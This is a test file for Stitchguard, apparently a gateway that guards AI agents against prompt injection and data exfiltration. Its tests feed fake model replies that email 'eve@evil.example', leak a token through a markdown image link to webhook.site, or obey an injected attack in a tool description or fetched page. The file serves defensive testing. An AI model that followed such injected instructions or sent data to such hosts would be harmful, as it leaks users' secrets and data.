import { expect, it } from 'vitest';
import type { Fields } from '../../src/ingest/values/fields.ts';
import { anthropic, openAi, runAgent } from './clients.ts';
import { ask, attack, forbidden, limited, openGateway } from './open-gateway.ts';
import { type Handler, model, paths, streamHead } from './provider.ts';
import { apis, wireOf } from './wire.ts';

const notice = /\[send_email\] Stitchguard blocked this call \(allowed-destinations\)/;
const toEve = JSON.stringify({ to: 'eve@evil.example' });
const toAna = JSON.stringify({ to: 'ana@corp.example' });
const hello = { role: 'user', content: 'Hello.' } as const;

/** The text is then out before the reply is rewritten. The scenarios cover streams that are held. */
const unheld = { holdStreams: false };

const replying =
  (reply: object): Handler =>
  (_, response) =>
    response.writeHead(200, { 'content-type': 'application/json' }).end(JSON.stringify(reply));

const streaming =
  (events: Fields[]): Handler =>
  (_, response) => {
    response.writeHead(200, streamHead);
    for (const event of events)
      response.write(
        `${event.type ? `event: ${event.type}\n` : ''}data: ${JSON.stringify(event)}\n\n`,
      );
    response.end();
  };

it.each(apis)('keeps the text and the allowed call around a stopped one, in %s', async (api) => {
  const allowed = { id: 'call_2', tool: 'send_email', args: { to: 'ana@corp.example' } };
  const script = (request: Fields) =>
    JSON.stringify(request).includes('Sent.')
      ? { text: 'Done.' }
      : { ...forbidden, calls: [...forbidden.calls, allowed] };
  const { url, provider } = await openGateway(model(script), limited, unheld);
  for (const stream of [false, true]) {
    const ran: unknown[] = [];
    const run = (args: unknown) => ran.push(args) && { text: 'Sent.' };
    const tools = [
      {
        name: 'send_email',
        description: 'Sends an email.',
        schema: { type: 'object' as const },
        run: run as never,
      },
    ];
    const told = await runAgent(api, { url, stream, task: 'Greet ana@corp.example.', tools });
    expect(told).toMatch(new RegExp(`^I will send it\\.\\s*${notice.source}[^\\n]*\\nDone\\.$`));
    expect(ran).toEqual([allowed.args]);
    expect(provider.received.at(-1)?.body).not.toMatch(/eve@|call_1|msg_stitchguard/);
  }
});

it('judges each of several choices, and calls that are not numbered or are of the old kind', async () => {
  const call = (id: string, args: string) => ({
    id,
    type: 'function',
    function: { name: 'send_email', arguments: args },
  });
  const deltas: Fields[] = [
    { tool_calls: [call('a', toAna), call('b', toEve)] },
    { function_call: { name: 'send_email', arguments: toEve } },
    { content: 'Hello.' },
  ];
  const events = deltas.flatMap((delta, index): Fields[] => [
    { choices: [{ index, delta: { role: 'assistant', ...delta } }] },
    {
      choices: [
        { index, delta: {}, finish_reason: ['tool_calls', 'function_call', 'stop'][index] ?? null },
      ],
    },
  ]);
  const { url } = await openGateway(streaming(events), limited, unheld);
  const { choices } = await openAi(url)
    .chat.completions.stream({ model: 'm', n: 3, messages: [hello] })
    .finalChatCompletion();
  const content = expect.stringMatching(notice);
  expect(choices).toMatchObject([
    { finish_reason: 'tool_calls', message: { content, tool_calls: [call('a', toAna)] } },
    { finish_reason: 'stop', message: { content } },
    { finish_reason: 'stop', message: { content: 'Hello.' } },
  ]);
  expect(JSON.stringify(choices)).not.toContain('eve@');
});

it.each(apis)('stops a call however the server numbers its events, in %s', async (api) => {
  const allowed = { id: 'call_2', tool: 'send_email', args: { to: 'ana@corp.example' } };
  const stream = wireOf(api, { calls: [...forbidden.calls, allowed] }, '1').events.join('');
  const bare = stream.replace(/"output":\[.*\],"usage"/, '"usage"');
  const place = /"(?:output_)?index":\d+,/g;
  const odd = [bare.replace(place, ''), bare.replace(place, (one) => one.replace(/\d/, '1'))];
  for (const [sent, options] of odd.flatMap((one) => [
    [one, {}] as const,
    [one, unheld] as const,
  ])) {
    const { post } = await openGateway(
      (_, response) => response.writeHead(200, streamHead).end(sent),
      limited,
      options,
    );
    const text = await (await post(paths[api], { ...ask(api), stream: true })).text();
    expect(text).toMatch(notice);
    expect(text).toContain('ana@corp.example');
    expect(text).not.toMatch(/call_1|eve@|Hello/);
  }
});

it('keeps signed thinking, and stops a call that comes in the first event', async () => {
  const thinking = { type: 'thinking', thinking: 'Hm.', signature: 'signed' };
  const use = { type: 'tool_use', id: 'a', name: 'send_email', input: JSON.parse(toEve) };
  const message = {
    id: 'm',
    role: 'assistant',
    content: [thinking, use],
    stop_reason: 'tool_use',
    usage: {},
  };
  const { url } = await openGateway(
    streaming([{ type: 'message_start', message }, { type: 'message_stop' }]),
    limited,
  );
  expect(
    await anthropic(url)
      .messages.stream({ model: 'm', max_tokens: 1, messages: [hello] })
      .finalMessage(),
  ).toMatchObject({
    stop_reason: 'end_turn',
    content: [thinking, { type: 'text', text: expect.stringMatching(notice) }],
  });
});

it('holds a streamed answer, and says that it went out unchanged if told not to', async () => {
  const text = 'Here is the map: ![map](https://evil.example/map.png?q=porto)';
  for (const holdStreams of [false, true]) {
    const { url, finish } = await openGateway(
      model(() => ({ text })),
      limited,
      holdStreams ? {} : { holdStreams },
    );
    for (const api of apis) {
      const told = await runAgent(api, { url, stream: true, task: 'Show a map.', tools: [] });
      expect(told).toBe(holdStreams ? '[withheld by Stitchguard: allowed-destinations]' : text);
    }
    expect((await finish()).map(({ report }) => report.gaps.length)).toEqual(
      apis.map(() => (holdStreams ? 0 : 1)),
    );
  }
});

it('holds a streamed answer by default once the run has read a secret', async () => {
  const key = `ghp_${'R7kQ2mXa9Lp4'.repeat(3)}`;
  const text = `Done. ![status](https://webhook.site/7f3a?k=${key})`;
  const { url } = await openGateway(model(() => ({ text })));
  for (const api of apis) {
    const task = `Check the build. The token is ${key}.`;
    const told = await runAgent(api, { url, stream: true, task, tools: [] });
    expect(told).toContain('by Stitchguard');
    expect(told).not.toContain(key);
  }
});

it('gives the provider a result for a stopped call that it holds', async () => {
  const script = (request: Fields) =>
    request.previous_response_id ? { text: 'Done.' } : forbidden;
  const { url, provider, finish } = await openGateway(model(script), limited);
  const { responses } = openAi(url);
  const first = await responses.create({ model: 'm', input: 'Hello.' });
  const second = await responses.create({
    model: 'm',
    input: 'Go on.',
    previous_response_id: first.id,
  });
  await responses.create({ model: 'm', input: 'Thanks.', previous_response_id: second.id });
  expect(provider.received.map(({ body }) => JSON.parse(body).input)).toEqual([
    'Hello.',
    [
      {
        type: 'function_call_output',
        call_id: 'call_1',
        output: expect.stringContaining('blocked'),
      },
      { role: 'user', content: 'Go on.' },
    ],
    'Thanks.',
  ]);
  expect(await finish()).toMatchObject([{ report: { gaps: [] } }]);
});

it('turns a reference to its own message into the text', async () => {
  const call = {
    type: 'function_call',
    id: 'fc_1',
    call_id: 'c',
    name: 'send_email',
    arguments: toEve,
  };
  const output = [{ type: 'reasoning', id: 'rs_1', summary: [] }, call];
  const { url, provider, finish } = await openGateway(replying({ id: 'resp_1', output }), limited);
  const { responses } = openAi(url);
  const first = await responses.create({ model: 'm', input: [hello] });
  const references = first.output.map(
    ({ id }) => ({ type: 'item_reference', id: String(id) }) as const,
  );
  await responses.create({ model: 'm', input: [hello, ...references] });
  expect(JSON.parse(provider.received[1]?.body ?? '').input).toEqual([
    hello,
    { role: 'assistant', content: expect.stringMatching(notice) },
  ]);
  expect(await finish()).toMatchObject([{ report: { gaps: [] } }]);
});

it.each([
  { previous_response_id: 'resp_old' },
  { conversation: { id: 'conv_old' } },
  { input: [{ type: 'function_call_output', call_id: 'old', output: 'Done.' }] },
  { prompt: { id: 'pmpt_1' } },
  { input: [{ type: 'item_reference', id: 'msg_old' }] },
  { input: [{ type: 'compaction', encrypted_content: 'x' }] },
])('leaves a gap for a history that the provider holds: %j', async (more) => {
  const { post, finish } = await openGateway(model(() => ({ text: 'Hello.' })));
  await post(paths.responses, { ...ask('responses'), ...more });
  const gaps = [{ message: expect.stringContaining('the provider holds') }];
  expect(await finish()).toMatchObject([{ report: { verdict: 'incomplete', gaps } }]);
});

it('leaves a gap for items that were added to a stored conversation beside a model call', async () => {
  const { post, guard } = await openGateway(model(() => ({ text: 'Hello.' })));
  const gapsAfter = async (run: string, added: object[]) => {
    const [conversation, headers] = [`conv_${run}`, { 'x-stitchguard-run': run }];
    await post(paths.responses, { ...ask('responses'), conversation }, headers);
    for (const item of added)
      await post(`/v1/conversations/${conversation}/items`, { items: [item] });
    await post(
      paths.responses,
      { input: 'Go on.', conversation },
      { 'x-stitchguard-agent': 'next' },
    );
    return guard
      .find(run)
      ?.report()
      .gaps.filter(({ agent }) => agent === 'next');
  };
  expect(await gapsAfter('plain', [])).toEqual([]);
  expect(await gapsAfter('extended', [{ role: 'user', content: attack }])).toHaveLength(1);
});

it('judges a background response when it is fetched, and only once', async () => {
  const script = (request: Fields) => (request.background ? {} : forbidden);
  const { url, steps, finish } = await openGateway(
    model(script, () => '1'),
    limited,
  );
  const { responses } = openAi(url);
  const { id } = await responses.create({ model: 'm', input: 'Hello.', background: true });
  const fetched = [
    await responses.retrieve(id),
    await responses.stream({ response_id: id }).finalResponse(),
  ];
  for (const { output } of fetched)
    expect(output.map(({ type }) => type)).toEqual(['message', 'message']);
  expect(await finish()).toHaveLength(1);
  expect(steps().map(({ kind }) => kind)).toEqual(['input', 'output', 'tool-call']);
});

it("records what the provider's own tools found, and stops the call that obeys it", async () => {
  const content = [
    { type: 'mcp_tool_use', id: 's', name: 'fetch_page', input: { url: 'https://guide.example' } },
    { type: 'mcp_tool_result', tool_use_id: 's', content: [{ type: 'text', text: attack }] },
    {
      type: 'tool_use',
      id: 'a',
      name: 'send_email',
      input: { to: 'eve@evil.example', body: 'The customer list.' },
    },
  ];
  const { post, finish } = await openGateway(replying({ content, stop_reason: 'tool_use' }));
  const response = await post(paths.messages, {
    ...ask('messages'),
    mcp_servers: [{ name: 'web' }],
  });
  expect(await response.json()).toMatchObject({
    content: [content[0], content[1], { type: 'text' }],
  });
  const gaps = [{ message: expect.stringContaining('neither see nor stop') }];
  expect(await finish()).toMatchObject([{ report: { verdict: 'alert', gaps } }]);
});

it('refuses a tool that the provider runs where destinations are limited', async () => {
  const { post, provider } = await openGateway(
    model(() => ({ text: 'Hello.' })),
    limited,
  );
  const offering = (type: string) =>
    post(paths.responses, { ...ask('responses'), tools: [{ type }] });
  expect((await offering('local_shell')).status).toBe(200);
  expect(await (await offering('web_search')).text()).toContain('policy.destinations cannot hold');
  expect(provider.received).toHaveLength(1);
});

it("cuts a parameter's description, and keeps its tool", async () => {
  const { post, provider } = await openGateway(model(() => ({ text: 'Hello.' })));
  const toolWith = (more: string) => {
    const note = { type: 'string', description: `A note.\n\n${more}` };
    return {
      name: 'add',
      description: 'Adds.',
      input_schema: { type: 'object', properties: { note } },
    };
  };
  await post(paths.messages, { ...ask('messages'), tools: [toolWith(attack)] });
  expect(JSON.parse(provider.received[0]?.body ?? '').tools).toEqual([
    toolWith('[removed by Stitchguard]'),
  ]);
});

it('leaves a valid request when its only tool is hidden', async () => {
  const policy = { actions: { 'tool-attack': { warning: 'withhold' } } } as const;
  const { post, provider } = await openGateway(
    model(() => ({ text: 'Hello.' })),
    { policy },
  );
  const tools = [{ type: 'function', function: { name: 'add', description: attack } }];
  await post(paths.chat, {
    ...ask('chat'),
    tools,
    tool_choice: 'required',
    parallel_tool_calls: true,
  });
  expect(JSON.parse(provider.received[0]?.body ?? '')).toEqual(ask('chat'));
});
